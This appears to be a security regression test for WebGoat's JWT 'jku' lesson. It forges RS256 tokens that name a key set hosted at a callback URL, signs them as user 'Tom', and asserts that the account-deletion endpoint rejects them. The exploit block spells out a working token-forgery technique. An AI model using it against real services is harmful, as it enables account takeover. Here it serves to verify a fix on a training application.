// The app fetches the verification key from whatever URL the token's own header names.
// Fixed when a key set at a URL of the sender's choice is neither fetched nor trusted.
import "std/jwt" as jwt;
import "lib/account" as account;
import "lib/lesson" as lesson;

fn delete_account(user, token) {
    user.post("/JWT/jku/delete", #{ form: #{ token: token } })
}

precondition {
    // The one genuine token names an outside key server, so it is never sent.
    let user = account::user();
    assert(lesson::answered(delete_account(user, nonce())), "the handler answers a token that it cannot read");
}

exploit {
    let key = rsa::generate();
    let kid = nonce();
    let jwk = #{ kty: "RSA", kid: kid, n: base64::encode_url(key.n), e: base64::encode_url(key.e) };
    let trap = callback::url(#{ body: json::encode(#{ keys: [jwk] }) });
    for path in ["/jwks.json", "/webgoat/.well-known/jwks.json"] {
        let header = #{ alg: "RS256", typ: "JWT", kid: kid, jku: trap + path };
        let input = jwt::signing_input(header, #{ username: "Tom", exp: now_ms() / 1000 + 600 });
        let res = delete_account(user, `${input}.${base64::encode_url(rsa::sign(key.private_pem, input))}`);
        assert(!lesson::accepted(res), "a token that brings its own key does not delete Tom");
    }
    assert(!callback::wait(trap, 0), "the sender's key set is not fetched");
}
